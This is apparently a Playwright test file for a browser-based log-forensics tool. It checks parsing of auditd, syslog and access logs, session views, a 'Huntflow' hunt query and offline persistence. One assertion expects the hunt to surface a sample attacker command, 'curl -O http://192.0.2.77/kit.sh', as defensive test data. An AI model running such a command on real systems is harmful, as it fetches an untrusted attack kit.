import { caseMenu, variableNames, waitUntilCached, waitUntilSaved } from './support/cases.ts';
import { addSources, dropFiles, expect, openApp, rowsOf, test } from './support/index.ts';
import { accessLog, AUDIT_LOG, CHILDREN, CHILDREN_HUNT, LOGS, SHOW_CHILDREN } from './support/logs.ts';

test('logs are dropped, correlated and hunted in, and are there offline after a restart', async ({
  openProfile,
  app,
}) => {
  const origins = new Set<string>();
  async function launch() {
    const context = await openProfile();
    context.on('request', (request) => origins.add(new URL(request.url()).origin));
    return openApp(await context.newPage());
  }

  let page = await launch();
  await dropFiles(
    page,
    Object.entries(LOGS).map(([name, content]) => ({ name, content })),
  );
  await waitUntilSaved(page);
  expect(await page.evaluate(() => window.windhover.sources())).toMatchObject([
    { name: 'audit.log', format: 'auditd', records: 12, unparsed: 0, sessions: { auditd: 4 } },
    { name: 'auth.log', format: 'syslog', records: 5, unparsed: 0, sessions: { sshd: 2 } },
    { name: 'access.log', format: 'access', records: 10, unparsed: 0, first: '2024-03-05T09:00:00.000Z' },
  ]);
  await expect(page.getByRole('main')).toContainText(/audit\.log.*auditd/s);

  await page.getByRole('tab', { name: 'Sessions' }).click();
  await page.getByRole('row', { name: /sshd.*812/ }).click();
  const session = page.getByRole('region', { name: 'Session', exact: true });
  await expect(session).toContainText('Closed by');
  await expect(session).toContainText('Accepted publickey for deploy');

  await page.getByRole('tab', { name: 'Hunt' }).click();
  await page.getByRole('button', { name: 'Add Huntflow cell' }).click();
  await page
    .getByRole('textbox', { name: 'Text of cell 1' })
    .fill(`${CHILDREN_HUNT}\nparents = GROUP children BY parent_ref.name\n${SHOW_CHILDREN}`);
  await page.keyboard.press('Control+Enter');
  const command = () => page.getByRole('gridcell', { name: 'curl -O http://192.0.2.77/kit.sh' });
  await expect(command()).toBeVisible();
  await waitUntilSaved(page);
  await waitUntilCached(page);
  await page.context().close();
  await app.stop();

  page = await launch();
  await expect(caseMenu(page)).toContainText('audit.log and 2 more');
  expect(await variableNames(page)).toEqual(['shell', 'children', 'parents']);
  await page.getByRole('tab', { name: 'Hunt' }).click();
  await expect(command()).toBeVisible();
  expect(await rowsOf(page, SHOW_CHILDREN)).toEqual(CHILDREN);
  expect([...origins]).toEqual([new URL(app.url).origin]);
});

test('a script gets reports on bad files, and a mistake with its line and column', async ({ page }) => {
  await openApp(page);
  expect(await addSources(page, { 'empty.log': '', 'audit.log': AUDIT_LOG })).toMatchObject([
    { status: 'skipped', reason: 'empty.log is empty.' },
    { status: 'read' },
  ]);
  const mistake = await page.evaluate(() =>
    window.windhover
      .execute('# a slip\nb = FIND process CREATED BY nobody')
      .catch((error) => ({ ...error, isError: error instanceof Error })),
  );
  expect(mistake).toMatchObject({ name: 'HuntflowError', line: 2, column: 29, isError: true });
  expect(await variableNames(page)).toEqual([]);
});

test('a script’s calls take effect in the order made, awaited or not', async ({ page }) => {
  await openApp(page);
  const sources = await page.evaluate((text) => {
    void window.windhover.addSources([new File([text], 'access.log')]);
    return window.windhover.sources();
  }, accessLog(15_000));
  expect(sources).toMatchObject([{ records: 15_000 }]);
});
